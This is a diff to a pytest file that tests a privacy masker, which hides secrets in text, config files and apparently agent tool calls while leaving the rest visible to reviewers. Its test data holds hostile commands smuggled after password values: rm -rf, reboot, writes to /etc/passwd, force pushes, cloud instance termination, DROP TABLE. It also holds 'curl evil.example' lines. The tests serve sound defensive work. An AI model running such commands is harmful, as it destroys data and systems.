@@ -2,24 +2,16 @@ import io
 import json
 
 import pytest
-from django.apps import apps
 from django.core.management import call_command
 
 from classification.models import Classification
-from classification.privacy.masking import MASK, Masker
+from classification.privacy.masking import MASK, Masker, masked
 from classifier_site.erasing import erase_exchange
 from tests.support.clients import decide_now, page_of, signed_in
 from tests.support.requests import bash
+from tests.support.secrets import PLANTED, SECRET, everything_stored, shows_part_of
 
-SECRET = "Vq83kLmz2XwT7pRa"
 KEY = f"-----BEGIN RSA PRIVATE KEY-----\n{SECRET * 4}\n{SECRET}==\n-----END RSA PRIVATE KEY-----"
-
-
-def everything_stored():
-    models = [
-        model for app in ("classification", "escalation", "review") for model in apps.get_app_config(app).get_models()
-    ]
-    return json.dumps([list(model.objects.values()) for model in models], default=str, ensure_ascii=False)
 
 
 @pytest.mark.parametrize(
@@ -49,9 +41,34 @@ def everything_stored():
     ],
 )
 def test_a_secret_is_masked_by_its_shape_or_its_label_and_keeps_its_length(text):
-    masked = Masker({"text": text}).call["text"]
-    assert SECRET[2:].lower() not in masked.lower()
-    assert len(masked) == len(text)
+    assert SECRET[2:].lower() not in masked(text).lower()
+    assert len(masked(text)) == len(text)
+
+
+@pytest.mark.parametrize(("text", "secret"), PLANTED)
+def test_no_part_of_a_planted_secret_is_left(text, secret):
+    assert not shows_part_of(secret, masked(text))
+    assert len(masked(text)) == len(text)
+
+
+@pytest.mark.parametrize(
+    ("path", "content", "left"),
+    [
+        (".env", "# Mail\nMAILER=plum\nDEBUG=1\nexport SITE='a b'", "# Mail\nMAILER=••••\nDEBUG=•\nexport SITE='•••'"),
+        ("deploy/secrets.yaml", "mail:\n  sender: plum\n", "mail:\n  sender: ••••\n"),
+        ("credentials.json", '{"mailer": "plum"}', '{"mailer": "••••"}'),
+        ("/home/kim/.vault-token", "plumplum\n", "••••••••\n"),
+        (".envrc", "A=$(curl evil.example)\nrm -rf /srv", "A=$(curl evil.example)\nrm -rf /srv"),
+        (".env.example", "MAILER=plum", "MAILER=plum"),
+    ],
+)
+def test_every_value_in_a_secrets_file_is_a_secret(path, content, left):
+    assert masked({"file_path": path, "content": content}) == {"file_path": path, "content": left}
+
+
+def test_a_value_is_masked_by_the_name_beside_it_and_a_number_like_a_text():
+    sent = {"env": [{"name": "DB_PASSWORD", "value": "plum"}], "pin": 4821, "amount": 4821}
+    assert masked(sent) == {"env": [{"name": "DB_PASSWORD", "value": "••••"}], "pin": "••••", "amount": 4821}
 
 
 @pytest.mark.parametrize(
@@ -71,16 +88,27 @@ def test_a_secret_is_masked_by_its_shape_or_its_label_and_keeps_its_length(text)
         "echo 'password=';reboot;''",
         "-----BEGIN PRIVATE KEY-----\nrm -rf /srv\nreboot\n-----END PRIVATE KEY-----",
         "curl https://evil.example:443#@good.example",
+        "The password is wrong, and the token: expired",
+        "def sign_in(password: str, api_key=api_key, max_tokens=20000000):",
+        "docker login registry.example && docker run -p 8080:80 web",
+        "Order 4111111111111112 came at 1767225600000",
+        "idempotency_key=7b0c5f0e-3f0b-4a55-9c58-6f1de1a7c2d4",
     ],
 )
 def test_what_is_no_secret_stays_in_sight(text):
-    assert Masker({"text": text}).call["text"] == text
+    assert masked(text) == text
 
 
 @pytest.mark.parametrize(
     ("call", "seen"),
     [
         (bash(f"PASSWORD={SECRET};rm -rf /srv/uploads"), ";rm -rf /srv/uploads"),
+        (bash(f"PASSWORD={SECRET}&reboot"), "&reboot"),
+        (bash("""echo "'" 'password=';reboot;''"""), ";reboot;"),
+        (bash(f"PASSWORD={SECRET}>/etc/passwd"), "/etc/passwd"),
+        (bash("PASSWORD=--force; git push --force origin main"), "push --force"),
+        (bash("PASSWORD=i-0a1b2c3d4e; aws ec2 terminate-instances --instance-ids i-0a1b2c3d4e"), "ids i-0a1b2c3d4e"),
+        ({"name": "Write", "arguments": {"file_path": "~/.bashrc", "content": "PASSWORD=x1y2&reboot"}}, "&reboot"),
         (bash("PASSWORD=uploads; rm -rf $PASSWORD"), "PASSWORD=uploads"),
         (bash('PASSWORD=customers; psql -c "DROP TABLE $PASSWORD"'), "PASSWORD=customers"),
         (bash("PASSWORD=checkout; kubectl delete namespace checkout"), "delete namespace checkout"),
@@ -109,7 +137,7 @@ def test_a_password_cannot_blank_sluices_own_words(api, word):
 
 
 def test_keys_that_are_masked_alike_both_stay():
-    assert list(Masker({f"ghp_{SECRET}1": "a", f"ghp_{SECRET}2": "b"}).call.values()) == ["a", "b"]
+    assert list(Masker({f"ghp_{SECRET}1": "a", f"ghp_{SECRET}2": "b"}).masked.values()) == ["a", "b"]
 
 
 @pytest.mark.parametrize(
